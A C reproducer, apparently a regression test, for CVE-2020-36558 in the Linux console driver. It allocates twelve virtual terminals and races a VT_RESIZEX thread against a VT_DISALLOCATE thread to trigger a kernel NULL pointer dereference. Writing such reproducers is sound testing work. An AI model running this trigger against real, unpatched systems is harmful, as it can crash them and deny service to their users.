// SPDX-License-Identifier: GPL-2.0-or-later
// CVE-2020-36558. VT_RESIZEX walks over all consoles. It tests that one exists before it takes
// the console lock, and uses it afterwards. If VT_DISALLOCATE frees that console in between, it
// follows a NULL pointer. The call is long, and only one turn of its loop matters.
#include <err.h>
#include <errno.h>
#include <fcntl.h>
#include <pthread.h>
#include <stdio.h>
#include <sys/ioctl.h>
#include <unistd.h>
#include <linux/vt.h>

#define CONSOLES 12
#define VICTIM 9

static int console;

static void resize(int rows, int columns)
{
	struct vt_consize size = { .v_rows = rows, .v_cols = columns };

	if (ioctl(console, VT_RESIZEX, &size))
		err(2, "VT_RESIZEX");
}

static void *grow(void *unused)
{
	resize(50, 132);
	return NULL;
}

static void *disallocate(void *unused)
{
	if (ioctl(console, VT_DISALLOCATE, VICTIM) && errno != EBUSY)
		err(2, "VT_DISALLOCATE");
	return NULL;
}

int main(void)
{
	pthread_t resizer, remover;

	console = open("/dev/tty1", O_RDWR | O_NOCTTY);
	if (console < 0)
		err(2, "/dev/tty1");
	// Opening a console allocates it.
	for (int i = 2; i <= CONSOLES; i++) {
		char path[16];

		snprintf(path, sizeof(path), "/dev/tty%d", i);

		int fd = open(path, O_RDWR | O_NOCTTY);

		if (fd < 0)
			err(2, "%s", path);
		close(fd);
	}
	usleep(100000); // a console is busy until a kworker has released its tty

	if ((errno = pthread_create(&resizer, NULL, grow, NULL)) ||
	    (errno = pthread_create(&remover, NULL, disallocate, NULL)))
		err(2, "pthread_create");
	pthread_join(resizer, NULL);
	pthread_join(remover, NULL);

	if (ioctl(console, VT_DISALLOCATE, 0))
		err(2, "VT_DISALLOCATE");
	resize(25, 80);
	return 0;
}
